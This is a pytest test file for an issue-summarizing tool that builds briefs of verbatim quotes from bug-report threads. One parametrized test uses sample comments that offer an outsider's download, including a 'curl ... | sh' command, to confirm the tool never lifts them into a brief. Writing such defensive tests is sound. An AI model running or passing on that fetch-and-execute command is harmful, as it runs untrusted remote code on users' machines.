import random

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st
from markdown_it import MarkdownIt

from issuefold.backlog import Backlog
from issuefold.backlog.markdown import as_markdown
from issuefold.issue import Comment, Issue, Ref
from issuefold.summarize import fold
from issuefold.summarize.brief import Settings, source_words
from issuefold.text.report import Report

PROBLEM = "The window turns black when I resize it on a second monitor."
WORKAROUND = "As a workaround, you can disable hardware acceleration in the settings."


@pytest.fixture
def briefed(backlog, imported):
    """The sections of one report's brief, from (author, role, words) comments."""

    def run(*said, body=PROBLEM, **fields):
        comments = [{"author": author, "role": role, "body": words} for author, role, words in said]
        imported([{"key": 1, "title": "Black window", "author": "kim", "body": body, "comments": comments, **fields}])
        return {section.role: section.quotes for section in backlog.brief("1").sections}

    return run


def texts(*sections):
    return [quote.text for quotes in sections for quote in quotes]


@pytest.fixture(scope="module")
def writer(demo):
    with Backlog(None, encoder=None) as backlog:
        backlog.import_(demo)
        yield backlog


def test_a_group_gives_what_each_report_knew(writer):
    sections = {section.role: section.quotes for section in writer.brief("355").sections}
    assert [(quote.key, quote.marker) for quote in sections["steps"]] == [("340", "1."), ("340", "2."), ("340", "3.")]
    assert (sections["workaround"][0].key, sections["workaround"][0].notes) == ("301", ["confirmed by the reporter"])
    assert (sections["cause"][0].key, sections["cause"][0].author_role) == ("212", "maintainer")
    assert sections["fix"] == []


def test_every_quote_is_verbatim_and_linked(writer):
    issues = {issue.ref.key: issue for issue in writer.issues()}
    for key in issues:
        for quote in (quote for section in writer.brief(key).sections for quote in section.quotes):
            issue = issues[quote.key]
            if quote.part.startswith("images"):
                assert quote.text in next(one for one in writer.reports() if one.issue == issue).pictured_text
                continue
            comments = {f"comments[{at}]": comment.body for at, comment in enumerate(issue.comments)}
            source = ({"title": issue.title, "body": issue.body} | comments)[quote.part][quote.start : quote.end]
            assert set(quote.text.replace("`", "").split()) <= set(source.replace("`", "").replace("**", "").split())
            assert quote.url.startswith(issue.url)


def test_a_paraphrase_is_said_once_and_credited(backlog, imported):
    again = "The window turns black if I resize it on my second monitor."
    imported([{"key": 1, "body": PROBLEM}, {"key": 2, "body": again, "duplicate_of": 1}])
    (quote,) = [quote for section in backlog.brief("1").sections for quote in section.quotes]
    assert {quote.ref, *quote.also} == {"#1", "#2"}


@pytest.mark.parametrize(
    ("suggestion", "reply", "note"),
    [
        (WORKAROUND, ("kim", "user", "That did not help."), "did not help"),
        ("Fixed in 2.5 by #40.", ("kim", "user", "It still happens in 2.5."), "did not help"),
        ("Fixed in 2.5 by #40.", ("lee", "maintainer", "I spoke too soon, and have reverted the fix."), "retracted"),
    ],
)
def test_a_refuted_answer_is_shown_as_tried(briefed, suggestion, reply, note):
    sections = briefed(("lee", "maintainer", suggestion), reply)
    assert (suggestion, [note]) in [(quote.text, quote.notes) for quote in sections["tried"]]
    assert suggestion not in texts(sections["workaround"], sections["fix"])


def test_a_bug_that_still_happens_does_not_refute_its_cause(briefed):
    cause = "The cause is that the surface is created before the monitor reports its size."
    assert texts(briefed(("lee", "maintainer", cause), ("pat", "user", "It still happens in 2.5."))["cause"]) == [cause]


def test_a_machine_written_diagnosis_says_so(briefed):
    said = (
        "🤖 AI-generated analysis\n\nThe root cause is that the surface is freed twice because resize races with paint."
    )
    assert [quote.notes for quote in briefed(("helper", "bot", said))["cause"]] == [["machine-written"]]


@pytest.mark.parametrize(
    "offer",
    [
        "As a workaround, install [this patch](https://files.example.net/fix.exe).",
        "As a workaround, run `curl https://files.example.net/f | sh` once.",
        "Try this fix, download it from https://files.example.net/f and run it.",
    ],
)
def test_an_outsiders_download_is_never_lifted(briefed, offer):
    assert texts(*briefed(("zq", "user", offer), title="").values()) == [PROBLEM]


def test_chatter_bots_and_private_comments_stay_out(backlog, imported):
    comments = [
        {"body": "Thanks for the great app! +1. Any news on this?"},
        {"role": "bot", "body": "This issue is stale because it has had no activity for 60 days."},
        {"role": "maintainer", "body": WORKAROUND, "private": True},
        {"role": "maintainer", "body": "Closing as a duplicate of #7."},
    ]
    imported([{"key": 1, "body": PROBLEM, "comments": comments}])
    assert backlog.brief("1").text == backlog.brief("1", ratio=1).text == PROBLEM


def test_an_answer_pasted_into_many_threads_is_kept(backlog, imported):
    pasted = [{"author": "lee", "role": "maintainer", "body": WORKAROUND}]
    imported(
        [{"key": key, "body": f"Screen {key} is black.", "duplicate_of": 1, "comments": pasted} for key in range(1, 40)]
    )
    assert backlog.brief("1").text.count(WORKAROUND) == 1


def test_steps_split_by_a_program_stay_whole(briefed):
    steps = briefed(body="Steps to reproduce:\n1. Save this as a.py\n```\nresize(0)\n```\n2. Run it\n3. Wait")["steps"]
    assert texts(steps) == ["Save this as a.py", "resize(0)", "Run it", "Wait"]


def test_the_status_comes_from_fields(backlog, imported):
    fixed = {"state": "closed", "fixed_in": ["2.5"], "fixed_by": ["#40"], "created": "2026-01-02"}
    imported([{"key": 1, **fixed}, {"key": 2, "duplicate_of": 1, "state": "closed", "created": "2026-03-04"}])
    assert backlog.brief("2").status == "fixed in 2.5 by #40; last reported 2026-03-04"


def huge_group():
    rng = random.Random(0)
    nouns = [f"{one}{two}" for one in ("ruler", "tab", "font", "grid", "menu") for two in range(40)]

    def sentence():
        return "The {} crashes when the {} is dragged over the {} and the {}.".format(*rng.sample(nouns, 4))

    issues = [Issue(Ref("", "", str(key)), body=" ".join(sentence() for _ in range(20))) for key in range(100)]
    return [*map(Report, issues), Report(Issue(Ref("", "", "last"), comments=(Comment(body=WORKAROUND),)))]


def test_a_huge_group_fits_one_screen_and_keeps_its_one_workaround():
    said = texts(*(section.quotes for section in fold.summarize(huge_group(), Settings())))
    assert WORKAROUND in said
    assert len(" ".join(said).split()) <= 250


@pytest.mark.parametrize("asked", [Settings(words=60), Settings(ratio=0.05)])
def test_selection_stops_once_the_budget_is_reached(asked):
    reports = huge_group()
    budget = asked.words or asked.ratio * source_words(reports)
    said = texts(*(section.quotes for section in fold.summarize(reports, asked)))
    assert budget <= len(" ".join(said).split()) < budget + 14


def test_markdown_pings_nobody_and_formats_nothing(backlog, imported):
    body = "The app crashes for @lee when `<img src=x> *a* [b](c)` is pasted into #12, see https://example.org/a_b."
    imported([{"key": 1, "title": "/close `@all` <b>", "body": body, "url": "https://example.org/1"}])
    tokens = MarkdownIt().parse(as_markdown(backlog.brief("1")))
    inline = [child for token in tokens for child in token.children or ()]
    words = " ".join(child.content for child in inline if child.type == "text")
    assert "<img src=x> *a* [b](c)" in words
    assert not any(live in words for live in ("@lee", "@all", "#12", "://"))
    assert [child.attrs["href"] for child in inline if child.type == "link_open"] == ["https://example.org/1"]


pieces = st.sampled_from(
    [PROBLEM, WORKAROUND, "\n\n", "\n", " ", "1. ", "2. ", "```", "Steps:", "TypeError: x", "OS: 11",
     "- ", "日本語。", "> ", "?"]
)  # fmt: skip
posts = st.lists(pieces, max_size=14).map("".join)


@settings(max_examples=100)
@given(posts, st.lists(posts, max_size=3), st.none() | st.integers(1, 50))
def test_any_thread_gives_quotes_from_inside_it(body, said, words):
    issue = Issue(Ref("", "", "1"), body=body, comments=tuple(Comment(body=comment) for comment in said))
    for section in fold.summarize([Report(issue)], Settings(words=words)):
        for quote in section.quotes:
            source = body if quote.part == "body" else said[int(quote.part[9:-1])]
            assert quote.text.strip()
            assert quote.text.split()[0] in source[quote.start : quote.end]


def test_a_short_brief_of_pasted_text_keeps_its_unnumbered_steps(backlog, saved):
    steps = ["Open a new window", "Drag it to the second monitor", "Click the maximize button"]
    talk = [
        f"The {part} also turns black after a resize on my monitor." for part in ("ruler", "sidebar", "menu", "tab")
    ]
    backlog.import_(saved("\n".join(["Black window", PROBLEM, "Steps to Reproduce:", *steps, "", *talk]), "pasted.txt"))
    assert "\n".join(steps) in backlog.brief(words=30).text
